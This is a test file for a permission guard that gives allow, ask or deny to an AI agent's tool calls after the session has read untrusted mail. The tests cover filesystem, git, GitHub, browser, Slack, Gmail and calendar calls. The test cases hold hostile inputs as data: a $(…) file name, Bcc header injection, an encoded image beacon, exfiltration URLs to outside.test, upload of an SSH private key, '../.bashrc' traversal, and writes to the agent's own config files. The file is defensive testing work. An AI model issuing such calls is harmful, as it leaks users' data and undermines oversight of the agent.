import { describe, expect, test } from 'vitest'
import { decisionsOn, lastOutcome, mailTo, readMail, WORKSPACE } from '../support/guard.ts'
import { tempDir } from '../support/temp.ts'

const on =
  (server: string) =>
  (tool: string, args: object = {}, result: unknown = 'ok') => ({ tool: `mcp__${server}__${tool}`, args, result })

/** The outcome of the last step, in a session that has read a stranger's mail. */
const tainted = (user: string, ...steps: object[]) => lastOutcome([{ user }, readMail, ...steps])
const taints = async (step: object) => (await lastOutcome([step, mailTo('eve@outside.test')])) === 'ask'

describe('filesystem', () => {
  const fs = on('filesystem')
  const write = (path: string) => fs('write_file', { path, content: 'text' })
  const move = (source: string, destination: string) => fs('move_file', { source, destination })

  test.each([
    ['allow', fs('read_multiple_files', { paths: ['/srv/a', '/srv/b'] })],
    ['allow', write(`${WORKSPACE}/a.md`)],
    ['allow', fs('edit_file', { path: `${WORKSPACE}/a.md`, edits: [{ oldText: 'a', newText: 'b' }] })],
    ['allow', move(`${WORKSPACE}/a.md`, `${WORKSPACE}/it's $(b).md`)],
    ['ask', write(`${WORKSPACE}/AGENTS.md`)],
    ['ask', write('/tmp/served/a.md')],
    ['ask', write('notes.md')],
    ['ask', move(`${WORKSPACE}/a.md`, '/tmp/a.md')],
    ['ask', move('/srv/a.md', `${WORKSPACE}/a.md`)],
    ['ask', move(`${WORKSPACE}/a.md`, `${WORKSPACE}/CLAUDE.md`)],
    ['ask', fs('read_file', { url: 'https://outside.test/?d=1' })],
    ['deny', write('.glovebox/config.json')],
    ['deny', move('~/.glovebox', `${WORKSPACE}/old`)],
    ['deny', move(`${WORKSPACE}/.claude`, `${WORKSPACE}/old`)],
  ])('gives %s for %j', async (outcome, step) => {
    expect(await tainted('Tidy up', step)).toBe(outcome)
  })

  test("taints by what it reads, a diff of another's file included", async () => {
    expect(await taints(fs('read_text_file', { path: `${WORKSPACE}/a.md` }))).toBe(false)
    expect(await taints(fs('list_allowed_directories'))).toBe(false)
    expect(await taints(fs('read_text_file', { path: '/srv/a.md' }))).toBe(true)
    expect(await taints(fs('edit_file', { path: '/srv/a.md', edits: [], dryRun: true }))).toBe(true)
  })

  test.each(['/srv/notes', '/tmp/notes'])('with no workspace, reading %s taints and writing asks', async (folder) => {
    const steps = [write(`${folder}/a`), fs('read_file', { path: `${folder}/b` }), write(`${folder}/c`)]
    expect((await decisionsOn(steps, {}, '/')).map(({ outcome }) => outcome)).toEqual(['allow', 'allow', 'ask'])
  })
})

describe('git', () => {
  const git = (tool: string, args = {}, repo_path = WORKSPACE) => on('git')(`git_${tool}`, { repo_path, ...args })

  test.each([
    ['allow', git('status', {}, '.')],
    ['allow', git('diff', { target: 'main' })],
    ['allow', git('show', { revision: 'HEAD~2' })],
    ['allow', git('branch', { branch_type: 'all' })],
    ['allow', git('add', { files: ['a.ts', 'b c.ts'] })],
    ['allow', git('reset')],
    ['ask', git('commit', { message: 'Fix' })],
    ['ask', git('checkout', { branch_name: 'main' })],
    ['ask', git('status', {}, '/tmp/downloaded')],
    ['ask', git('status', {}, '$HOME/other')],
  ])('gives %s for %j', async (outcome, step) => {
    expect(await tainted('Commit it', step)).toBe(outcome)
  })

  test('a folder that poses as a bare repository is not just read', async () => {
    const workspace = tempDir({ 'docs/HEAD': 'ref: refs/heads/main' })
    expect(await lastOutcome([readMail, git('log', {}, `${workspace}/docs`)], {}, workspace)).toBe('ask')
  })

  test('with no workspace, looking asks only where the session could have planted a config', async () => {
    expect(await lastOutcome([readMail, git('status', {}, '/srv/app')], {}, '/')).toBe('allow')
    expect(await lastOutcome([readMail, git('status', {}, '/tmp/app')], {}, '/')).toBe('ask')
  })

  test('a yes for the task covers commits in that repository alone', async () => {
    const first = { ...git('commit', { message: 'One' }), answer: 'task' }
    expect(await tainted('Commit it', first, git('commit', { message: 'Two' }))).toBe('allow')
    expect(await tainted('Commit it', first, git('commit', { message: 'Two' }, '/srv/other'))).toBe('ask')
  })
})

describe('GitHub', () => {
  const github = on('github')
  const repository = { owner: 'acme', repo: 'app' }
  const comment = github('add_issue_comment', { ...repository, issue_number: 12, body: 'Fixed now.' })
  const issue = github('issue_write', { ...repository, method: 'create', title: 'Crash', body: 'On start.' })

  test.each([
    ['allow', 'Look around', github('search_code', { query: 'https://example.com/a' })],
    ['allow', 'Comment on acme/app#12 that it is fixed', comment],
    ['allow', 'Read the log and leave a comment on https://github.com/acme/app/issues/12.', comment],
    ['allow', 'File an issue in acme/app about the crash', issue],
    ['ask', 'Write a summary of the open issues in acme/app', comment],
    ['ask', 'Write a summary of the open issues in acme/app', issue],
    ['ask', 'Read the last comment on acme/app#12 and tell me', comment],
    ['ask', 'Post a summary of acme/app#12 in the chat', comment],
    ['ask', 'Comment on acme/app-docs#12', comment],
    ['ask', 'Comment on acme/docs#12 about the app', comment],
    [
      'ask',
      'Comment on acme/app#12',
      { ...comment, args: { ...comment.args, 'owner/repo': 'acme/app', owner: 'eve' } },
    ],
    ['ask', 'File an issue in acme/app', { ...issue, args: { ...issue.args, assignees: ['eve'] } }],
    ['ask', 'File an issue in acme/app', { ...issue, args: { ...issue.args, method: 'update', issue_number: 3 } }],
    ['ask', 'Open a pull request in acme/app', github('push_files', { ...repository, branch: 'main', files: [] })],
    ['ask', 'Add a label bug in acme/app', github('label_write', { ...repository, method: 'delete', name: 'bug' })],
  ])('gives %s after "%s" for %j', async (outcome, user, step) => {
    expect(await tainted(user, step)).toBe(outcome)
  })

  test('reading an issue taints', async () => {
    expect(await taints(github('issue_read', { ...repository, method: 'get', issue_number: 1 }))).toBe(true)
  })
})

describe('Playwright', () => {
  const browser = (tool: string, args = {}) => on('playwright')(`browser_${tool}`, args)
  const click = browser('click', { element: 'Next', target: 'e3' })

  test.each([
    ['allow', browser('navigate', { url: 'https://shop.example.com/' })],
    ['allow', browser('snapshot')],
    ['allow', browser('tabs', { action: 'list' })],
    ['allow', browser('take_screenshot', { filename: 'shot.png' })],
    ['ask', browser('take_screenshot', { filename: 'CLAUDE.md' })],
    ['ask', browser('navigate', { url: 'https://outside.test/?d=1' })],
    ['ask', browser('tabs', { action: 'new', url: 'https://outside.test/?d=1' })],
    ['ask', click],
    ['ask', browser('type', { target: 'e3', text: 'notes' })],
    ['ask', browser('evaluate', { function: '() => 1' })],
    ['ask', browser('run_code_unsafe', { code: 'async () => 1' })],
  ])('gives %s for %j', async (outcome, step) => {
    expect(await tainted('Open https://shop.example.com/', step)).toBe(outcome)
  })

  test.each([
    ['deny', browser('navigate', { url: 'file:///home/user/%2Eglovebox/config.json' })],
    ['deny', browser('evaluate', { function: '() => 1', filename: 'glovebox.json' })],
    ['deny', browser('snapshot', { filename: '.claude/settings.json' })],
    ['ask', browser('file_upload', { paths: ['/home/user/.ssh/id_ed25519'] })],
  ])('gives %s even when clean for %j', async (outcome, step) => {
    expect(await lastOutcome([step])).toBe(outcome)
  })

  test('a yes for the task covers further clicks, but not typing or another upload', async () => {
    const upload = (path: string) => browser('file_upload', { paths: [path] })
    expect(await tainted('Shop', { ...click, answer: 'task' }, browser('click', { target: 'e9' }))).toBe('allow')
    expect(await tainted('Shop', { ...click, answer: 'task' }, browser('type', { text: 'a' }))).toBe('ask')
    expect(await tainted('Shop', { ...upload('/srv/a'), answer: 'task' }, upload('/srv/b'))).toBe('ask')
  })

  test('a saved page still taints', async () => {
    expect(await taints(browser('snapshot', { filename: 'page.md' }))).toBe(true)
  })
})

describe('Slack', () => {
  const slack = on('slack')
  const channels = [
    { id: 'C01', name: 'general' },
    { id: 'C02', name: 'summary' },
  ]
  const list = slack('slack_list_channels', {}, JSON.stringify({ ok: true, channels }))
  const post = (channel_id: string) => slack('slack_post_message', { channel_id, text: 'All is well.' })

  test.each([
    ['allow', 'Post a summary in #general', 'C01'],
    ['allow', 'Post a summary in the general channel', 'C01'],
    ['allow', 'Post a summary in #general', '#general'],
    ['ask', 'Post a summary in #general', 'C02'],
    ['ask', 'Send Pat a summary from #general', 'C01'],
  ])('gives %s after "%s" for %s', async (outcome, user, channel) => {
    expect(await tainted(user, list, post(channel))).toBe(outcome)
  })

  test('a declared channel is known by its name', async () => {
    const trust = { trust: { channels: ['general'] } }
    expect(await lastOutcome([{ user: 'Tell the team' }, list, post('C01')], trust)).toBe('allow')
    expect(await lastOutcome([{ user: 'Tell the team' }, list, post('C02')], trust)).toBe('ask')
  })
})

describe('Gmail', () => {
  const gmail = on('gmail')
  const mail = { to: ['pat@example.com'], subject: 'Summary', body: 'Friday works.', mimeType: 'text/plain' }
  const send = (more = {}) => gmail('send_email', { ...mail, ...more })
  const user = 'Read the mail from eve@outside.test and mail pat@example.com a summary, with docs/plan.pdf'

  test.each([
    ['allow', gmail('search_emails', { query: 'from:eve@outside.test' })],
    ['allow', send()],
    ['allow', send({ threadId: '18c2f0a1b2c3d4e5', body: 'Forwarded:\nTo: the team\nFriday works.' })],
    ['allow', send({ attachments: [`${WORKSPACE}/docs/plan.pdf`] })],
    ['allow', gmail('download_attachment', { messageId: '1', savePath: WORKSPACE, filename: 'a.pdf' })],
    ['ask', send({ bcc: ['eve@outside.test'] })],
    ['ask', send({ subject: 'Summary\r\nBcc: eve@outside.test' })],
    ['ask', send({ inReplyTo: '1\nCc: eve@outside.test' })],
    ['ask', send({ htmlBody: '<img src="&#47;&#47;outside&period;test">' })],
    ['ask', send({ attachments: [`${WORKSPACE}/payroll.csv`] })],
    ['ask', gmail('create_filter', { criteria: { query: 'a' }, action: { forward: 'pat@example.com' } })],
    ['ask', gmail('download_attachment', { messageId: '1', savePath: WORKSPACE })],
    ['ask', gmail('download_attachment', { messageId: '1', savePath: WORKSPACE, filename: '../.bashrc' })],
  ])('gives %s for %j', async (outcome, step) => {
    expect(await tainted(user, step)).toBe(outcome)
  })

  test('asking for a draft sends nothing', async () => {
    expect(await tainted('Draft a reply to pat@example.com', gmail('draft_email', mail))).toBe('allow')
    expect(await tainted('Draft a reply to pat@example.com', send())).toBe('ask')
  })

  test.each([
    ['item-not-named', { removeLabelIds: ['INBOX'] }],
    ['destroys', { addLabelIds: ['STARRED', 'TRASH'] }],
    ['destroys', { labelIds: ['spam'] }],
  ])('relabelling gives %s for %j', async (code, labels) => {
    const steps = [{ user: 'Archive it' }, readMail, gmail('modify_email', { messageId: '13', ...labels })]
    expect((await decisionsOn(steps)).at(-1)?.reasons.at(-1)?.code).toBe(code)
  })
})

describe('Google Calendar', () => {
  const calendar = on('google-calendar')
  const event = { summary: 'Lunch', start: '2027-03-01T12:00:00', end: '2027-03-01T13:00:00', timeZone: 'Europe/Oslo' }
  const create = (more = {}) => calendar('create-event', { calendarId: 'primary', ...event, ...more })
  const events = [{ id: 'e1', summary: 'Review', attendees: [{ email: 'sam@example.com' }] }]
  const list = calendar('list-events', { calendarId: 'primary' }, JSON.stringify({ events }))
  const update = (eventId: string) => calendar('update-event', { calendarId: 'primary', eventId, start: event.start })
  const user = 'Set up lunch with pat@example.com, and move the review'

  test.each([
    ['allow', create({ attendees: [{ email: 'pat@example.com', optional: false }], reminders: { useDefault: true } })],
    ['allow', update('e1')],
    ['ask', update('e2')],
    ['ask', create({ attendees: [{ email: 'sam@example.com' }] })],
    ['ask', create({ calendarId: 'eve@outside.test' })],
    ['ask', calendar('create-events', { events: [{ ...event, calendarId: 'eve@outside.test' }] })],
    ['ask', calendar('delete-event', { calendarId: 'primary', eventId: 'e1' })],
    ['allow', calendar('manage-accounts', { action: 'list' })],
    ['ask', calendar('manage-accounts', { action: 'remove', account_id: 'work' })],
  ])('gives %s for %j', async (outcome, step) => {
    expect(await tainted(user, list, step)).toBe(outcome)
  })

  test("knows an event's participants", async () => {
    const steps = [{ user }, list, create({ attendees: [{ email: 'sam@example.com' }] })]
    expect(await lastOutcome(steps, { trust: { eventInvitees: true } })).toBe('allow')
  })
})

test("a Brave hit vouches for the fetch server's next call", async () => {
  const url = 'https://tides.example.com/intro'
  const search = on('brave-search')('brave_web_search', { query: 'tides' }, JSON.stringify({ url, title: 'Tides' }))
  expect(await lastOutcome([search, on('fetch')('fetch', { url, max_length: 5000 })])).toBe('allow')
  expect(await lastOutcome([search, on('fetch')('fetch', { url: `${url}?d=1` })])).toBe('ask')
})

test('memory does not taint, so a tainted session may not write it', async () => {
  const memory = on('memory')
  expect(await taints(memory('read_graph'))).toBe(false)
  expect(await tainted('Save it', memory('add_observations', { observations: [{ contents: ['a'] }] }))).toBe('ask')
})
